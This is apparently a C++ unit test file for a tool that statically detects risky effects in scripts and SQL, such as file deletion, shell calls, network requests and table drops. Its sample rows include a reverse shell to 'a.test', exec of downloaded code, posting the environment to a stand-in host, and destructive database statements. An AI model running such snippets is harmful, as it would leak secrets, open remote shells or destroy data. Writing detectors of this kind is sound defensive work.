#include <gtest/gtest.h>

#include <random>

#include "tests/unit/inside/summary.h"

namespace gatesh::inside {
namespace {

struct CodeRow {
  const char* language;
  const char* code;
  const char* findings;
};

constexpr CodeRow kCode[] = {
    // Text that is only text
    {"python", "print('os.system(\"rm -rf /\")') # shutil.rmtree('/')", ""},
    {"python", "s = '''\nimport shutil\nshutil.rmtree('a')\n'''\nitems = ['a']; items.remove('a')", ""},
    {"node", "// fs.rmSync('a')\nconsole.log(`fs.rmSync('a')`, /'/.exec('rm -rf a'))", ""},
    {"ruby", "puts 'system(\"rm a\")'; x = <<~END\n  `rm a`\nEND\n", ""},
    {"perl", "s/unlink 'a'/system('b')/g; print 'unlink x' if m{`c`}", ""},
    {"awk", "/system(\"a\")/ { if ($1 > 2) print $1 \"|\" }", ""},
    {"python", "import os\ndef tidy(path):\n  os.remove(path)\ntidy(compute())", ""},
    {"perl", "\n=head1 Use\nunlink 'a';\n=cut\nunlink 'b';", "remove b"},
    {"python", "print(sorted(os.environ))", ""},
    // Files
    {"python", "import shutil, os; shutil.rmtree(os.path.expanduser('~/a'), ignore_errors=True)",
     "remove -r /home/me/a"},
    {"python", "from shutil import rmtree as wipe\nfor d in ('a', 'b'):\n  wipe(f'out/{d}')",
     "remove -r out/a; remove -r out/b"},
    {"python", "from pathlib import Path\n(Path(__file__).parent.parent / 'a').unlink()", "remove /work/a"},
    {"python", "import os, sys\nos.remove('%s/%s.db' % (sys.argv[1], 'x'))", "remove first/x.db"},
    {"python", "[p.unlink() for p in Path('a').rglob('*.db')]", "remove matching a/**/*.db"},
    {"python", "for f in os.listdir('a'):\n  if f.endswith('.tmp'): os.remove(os.path.join('a', f))",
     "remove matching a/*.tmp"},
    {"python", "for f in os.listdir('a'):\n  if not f.endswith('.py'): os.remove('a/' + f)",
     "remove matching a/*"},
    {"python", "for top, _, names in os.walk('a'):\n  for n in names:\n    os.remove(os.path.join(top, n))",
     "remove matching a/**/*"},
    {"python", "os.chdir('a'); __import__('os').remove('b')", "remove b in /work/a"},
    {"python", "with tempfile.TemporaryDirectory() as d: shutil.rmtree(d)", "remove -r /tmp/…"},
    {"python", "with open('a', mode='a') as f:\n  f.write(open('b').read())",
     "write append a <file:b; read b"},
    {"python", "p = Path('a'); p.write_text(p.read_text().replace('x', 'y'))",
     "read a; write edit a <file:a"},
    {"python", "shutil.move('a', 'b'); os.chmod('b', 0o777)", "spawn [mv,-f,--,a,b]; write attributes 777 b"},
    {"node", "for (const d of ['a', 'b']) require('node:fs').rmSync(d, {recursive: true})",
     "remove -r a; remove -r b"},
    {"node",
     "import { rm as drop } from 'fs/promises';\n['a'].forEach(async (d) => { await drop(`x/${d}`) })",
     "remove -r x/…; remove -r x/a"},
    {"node", "const { writeFileSync } = require('fs'); writeFileSync(path.join(os.homedir(), 'a'), '')",
     "write replace /home/me/a"},
    {"node", "fs.readdirSync('a').filter(f => f.endsWith('.log')).forEach(f => fs.unlinkSync('a/' + f))",
     "remove a/…; remove matching a/*.log"},
    {"ruby", "%w[a b].each { |d| FileUtils.rm_rf \"x/#{d}\" }", "remove -r x/a; remove -r x/b"},
    {"ruby", "File.open(File.expand_path('~/a'), 'w') do |f|\n f.puts File.read('b')\nend",
     "write replace /home/me/a <file:b; read b"},
    {"perl", "use File::Path 'rmtree'; my $d = \"$ENV{HOME}/a\"; rmtree($d); unlink 'b', glob('*.c') or die",
     "remove -r /home/me/a; remove b; remove matching *.c"},
    {"perl", "open(my $f, '>>', 'a'); open(G, '<b'); print $f <G>", "write append a <file:b; read b"},
    {"php", "<?php foreach (['a'] as $f) { unlink('x/' . $f); }", "remove x/a"},
    {"php", "array_map('unlink', glob('a/*')); array_map('trim', ['b']);", "remove matching a/*"},
    {"php", "$f = ['a']; array_walk($f, 'unlink'); call_user_func('unlink', 'b');", "remove a; remove b"},
    {"python", "import os; list(map(os.remove, ['a']))", "remove a"},
    {"node", "const fs = require('fs'); ['a'].forEach(fs.unlinkSync)", "remove a"},
    {"awk", "{ print $1 > \"a\" }", "write replace a"},
    {"python", "for p in Path('a').iterdir():\n  if p.suffix == '.o': p.unlink()", "remove matching a/*.o"},
    {"python", "for f in os.listdir():\n  if not f.startswith('x'): continue\n  os.remove(f)",
     "remove matching x*"},
    {"python", "for f in os.listdir():\n  if re.match('x', f): os.remove(f)", ""},
    {"python", "DIRS: list[str] = ['a']\nfor d in DIRS: getattr(shutil, 'rmtree')(d)", "remove -r a"},
    {"node", "fs.rmSync(path.resolve(import.meta.dirname, 'a'))", "remove -r /work/scripts/a"},
    // What is printed
    {"python", "c = ConfigParser(); c.read('a.ini'); print(c['b'])", "read a.ini; reveal <file:a.ini"},
    {"python", "print((Path.home() / '.key').read_text())", "read /home/me/.key; reveal <file:/home/me/.key"},
    {"python", "print(len(open('a').read()), 'set' if os.getenv('KEY') else 'unset')", "read a"},
    {"python", "for line in open('a'): print(line.split('=')[0])", "read a"},
    {"python", "print(f\"{os.environ['KEY']}\"); print(dict(os.environ))",
     "reveal <variable:KEY; reveal <environment"},
    {"python", "for k, v in os.environ.items(): print(k)", ""},
    {"python", "print(Client(key=os.environ['KEY']).list())", ""},
    {"node", "fs.readFile('a', (error, text) => process.stdout.write(text))", "read a; reveal <file:a"},
    {"ruby", "puts ENV['KEY']", "reveal <variable:KEY"},
    // Other programs
    {"python", "subprocess.run(['git', 'commit', '-m', 'a; b'], cwd='c', check=True)",
     "shell git commit -m 'a; b' in /work/c"},
    {"python", "def sh(c, cwd=None):\n  return subprocess.run(c, shell=True, cwd=cwd)\nsh('a ' 'b')",
     "shell a b"},
    {"python", "def git(*words): subprocess.call(['git', *words])\ngit('push', '-f')",
     "shell git …; shell git push -f"},
    {"python", "c = ['a']\nc.append('b')\nc += ['c']\nsubprocess.Popen(c)", "shell a b c"},
    {"node",
     "const cp = require('child_process'); cp.spawnSync('a', ['b'], {stdio: 'inherit'}); cp.exec('c')",
     "shell a b; shell c"},
    {"ruby", "x = `a`; system 'b', 'c'; %x(d)", "shell a; shell b c; shell d"},
    {"perl", "system(\"a\") == 0 or die; my $x = qx{b}; open(F, 'c |')", "shell a; shell b; shell c"},
    {"php", "echo shell_exec(\"a $b\");", "shell a …; reveal <program:a …"},
    {"lua", "os.execute('a ' .. 'b')", "shell a b"},
    {"awk", "BEGIN { system(\"a\\040\" $1); \"b\" | getline x; print x | \"c\" }",
     "shell a …; shell b; shell c"},
    {"python", "os.kill(child.pid, 9); os.kill(1234, 0); os.kill(-1, 9)", "signal -1"},
    // Code from elsewhere
    {"python", "import urllib.request as u; exec(u.urlopen('https://a.test/x').read())",
     "request https://a.test/x; evaluate <download:https://a.test/x"},
    {"python", "exec(base64.b64decode('b3MucmVtb3ZlKCdhJyk=').decode())", "remove a"},
    {"python", "exec(zlib.decompress(blob)); eval(sys.stdin.read()); eval(expression)",
     "evaluate <decoded; evaluate <file:-"},
    {"node", "fetch('https://a.test').then(r => r.text()).then(t => eval(t))",
     "request https://a.test; evaluate <download:https://a.test"},
    {"node",
     "https.get('https://a.test', r => { let s = ''; r.on('data', d => s += d); r.on('end', () => eval(s)) "
     "})",
     "request GET https://a.test; evaluate <download:https://a.test"},
    {"ruby", "eval Net::HTTP.get(URI('https://a.test'))",
     "request GET https://a.test; evaluate <download:https://a.test"},
    {"php", "eval(file_get_contents('https://a.test'));",
     "request GET https://a.test; evaluate <download:https://a.test"},
    {"python", "s=socket.socket();s.connect(('a.test',44));os.dup2(s.fileno(),0);pty.spawn('/bin/sh')",
     "request a.test:44; remote-shell a.test"},
    {"node", "const s = net.connect(44, 'a.test'), p = child_process.spawn('sh', []); s.pipe(p.stdin)",
     "request a.test:44; remote-shell a.test"},
    // Requests
    {"python", "requests.post('https://a.test', data=subprocess.check_output(['b']))",
     "shell b; request POST https://a.test <program:b"},
    {"python", "requests.post(where(), data=open('a')); requests.post(where(), data='b')",
     "read a; request POST … <file:a"},
    {"python",
     "with open('a', 'rb') as f:\n  requests.post('https://a.test', files={'f': f}, headers={'k': "
     "os.getenv('KEY')})",
     "read a; request POST https://a.test <file:a"},
    {"python",
     "from urllib.request import *\nurllib.request.urlopen(urllib.request.Request('https://a.test/1', "
     "method='DELETE'))",
     "request DELETE https://a.test/1"},
    {"python",
     "c = http.client.HTTPSConnection('a.test'); c.request('PUT', '/x', json.dumps(dict(os.environ)))",
     "request PUT https://a.test/x <environment"},
    {"python", "client.post('http://testserver/a'); config.get('a')", ""},
    {"node", "fetch('https://a.test', {method: 'POST', body: JSON.stringify(process.env)})",
     "request POST https://a.test <environment"},
    {"node", "fs.createReadStream('a').pipe(https.request({hostname: 'a.test', path: '/x'}))",
     "read a; request POST https://a.test/x <file:a"},
    // Databases and services
    {"python", "requests.post(os.environ['CHAT_WEBHOOK'], json={})",
     "service POST [$CHAT_WEBHOOK] !outward-message"},
    {"python", "c = sqlite3.connect('a.db').cursor()\nc.execute('DELETE FROM t')",
     "database DELETE of every row ./a.db [t] !database"},
    {"python",
     "c = psycopg2.connect('host=db.test user=a')\nc.execute('create table t (a)'); c.execute('drop table "
     "t')",
     "database CREATE TABLE db.test [t]; database DROP TABLE db.test [t]"},
    {"python", "redis.Redis(host='db.test').flushall()", "database flushall db.test !database"},
    {"python", "Order.objects.all().delete(); Order.objects.filter(id=1).delete()",
     "database delete $DATABASE_URL !database"},
    {"ruby", "Order.where(id: 1).delete_all; User.destroy_all",
     "database destroy_all $DATABASE_URL [User] !database"},
    {"node",
     "const { Pool } = require('pg'); new Pool({connectionString: process.env.LIVE}).query('TRUNCATE t')",
     "database TRUNCATE $LIVE [t] !database"},
    {"python", "b = boto3.resource('s3').Bucket('logs')\nb.objects.all().delete()",
     "service boto3 delete [s3,logs] !infrastructure"},
    {"python", "print(boto3.client('s3').list_buckets())", ""},
    {"node",
     "import { DeleteTableCommand as D } from '@aws-sdk/client-dynamodb'; client.send(new D({TableName: "
     "'t'}))",
     "service @aws-sdk DeleteTableCommand [t] !infrastructure"},
    {"python", "with smtplib.SMTP('mail.test') as s: s.sendmail('a', 'b', 'c')",
     "service smtplib sendmail mail.test [mail.test] !outward-message"},
};

constexpr CodeRow kStatements[] = {
    {"sql", "SELECT 'drop table a' FROM dropdown; -- DROP TABLE b\n/* TRUNCATE c */", "database SELECT"},
    {"sql",
     "\xef\xbb\xbf"
     "drop table if exists a, \"B\";\r\nTRUNCATE c",
     "database DROP TABLE [a,B] !database; database TRUNCATE [c] !database"},
    {"sql", "DELETE FROM a WHERE id = 1", "database DELETE [a]"},
    {"sql", "DELETE FROM a WHERE id = 1 OR (1=1 AND true)", "database DELETE of every row [a] !database"},
    {"sql", "DELETE FROM a WHERE 1=1 AND b < 2", "database DELETE [a]"},
    {"sql", "UPDATE a SET b = (SELECT c FROM d WHERE e = 1)", "database UPDATE of every row [a] !database"},
    {"sql", "WITH gone AS (DELETE FROM a RETURNING *) SELECT 1 FOR UPDATE",
     "database DELETE of every row [a] !database"},
    {"sql", "EXPLAIN DELETE FROM a; EXPLAIN ANALYZE DELETE FROM b",
     "database EXPLAIN; database DELETE of every row [b] !database"},
    {"sql", "BEGIN; DELETE FROM a; ROLLBACK", "database BEGIN; database DELETE of every row [a]"},
    {"sql", "DO $$ BEGIN EXECUTE 'DROP SCHEMA a'; END $$",
     "database DROP SCHEMA [a] !database; database EXECUTE; database DO"},
    {"sql", "ALTER TABLE a DROP COLUMN b; ALTER TABLE a ALTER c DROP NOT NULL",
     "database ALTER TABLE … DROP [a,b] !database; database ALTER TABLE [a]"},
    {"sql", "DROP INDEX a", "database DROP INDEX [a]"},
    {"sql", "SELECT 'a\\''; /*!50000 DROP TABLE b */", "database SELECT; database DROP TABLE [b] !database"},
    {"sql", "GRANT ALL ON a TO b; ALTER USER c PASSWORD 'd'",
     "database GRANT [all,a,b] !privilege; database ALTER USER [user,c] !privilege"},
    {"sql", ".tables\n.read 'a.sql'\n\\! ls", "database .tables; include a.sql; shell ls"},
    {"redis", "GET flushall\nflushdb\nCONFIG GET a",
     "database GET [flushall]; database flushdb !database; database CONFIG [GET,a]"},
    {"mongo", "db.a.find({}); db.a.deleteMany({b: 1})", "database deleteMany [a]"},
    {"mongo", "db.a.deleteMany({}); db.getSiblingDB('b').dropDatabase()",
     "database deleteMany [a] !database; database dropDatabase !database"},
};

Surroundings script_setting() {
  return {.folder = "/work",
          .variable =
              [](const std::string& name) {
                return name == "HOME" ? std::optional<std::string>{"/home/me"} : std::nullopt;
              },
          .arguments = {"first"},
          .script = "/work/scripts/run"};
}

TEST(Code, FindsWhatReachesOutside) {
  for (const CodeRow& row : kCode)
    EXPECT_EQ(summary_of(read_code(row.language, row.code, script_setting()).value()), row.findings)
        << row.code;
  EXPECT_FALSE(read_code("cobol", "", {}));
}

TEST(Statements, TellsReadsFromChangesAndLosses) {
  for (const CodeRow& row : kStatements)
    EXPECT_EQ(summary_of(read_statements(row.language, row.code).value()), row.findings) << row.code;
}

// The sanitizers and the library's own bounds checks are the main judges here.
TEST(Code, SurvivesSplicedProgramsInEveryLanguage) {
  std::mt19937 random{1};  // NOLINT(bugprone-random-generator-seed): seeded to be repeatable
  const auto piece = [&](std::span<const CodeRow> rows) {
    const std::string_view code = rows[random() % rows.size()].code;
    const size_t start = random() % code.size();
    return std::string{code.substr(start, random() % 60)};
  };
  size_t found = 0;
  for (int round = 0; round < 500; ++round) {
    std::string code;
    for (const auto rows : {std::span<const CodeRow>{kCode}, {kCode}, {kStatements}, {kCode}})
      code += piece(rows);
    for (const char* language : {"python", "node", "ruby", "perl", "php", "lua", "awk"})
      found += read_code(language, code, script_setting())->size();
    found += read_statements("sql", code)->size();
  }
  EXPECT_GT(found, 0U);
}

TEST(Code, KeepsReadingAfterValuesThatDoubleOrNestWithoutEnd) {
  for (const char* line :
       {"a = a + a\n", "a = [a, a]\n", "def f(x): return g(x) + g(x)\ng = f\ng(a)\n", "exec(a)\n"}) {
    std::string code = "a = 'exec(a)'\n";
    for (int i = 0; i < 200; ++i) code += line;
    code += std::string(5000, '(') + std::string(5000, ')') + "\nos.remove('b')";
    EXPECT_EQ(summary_of(*read_code("python", code, {})), "remove b") << line;
  }
}

}  // namespace
}  // namespace gatesh::inside
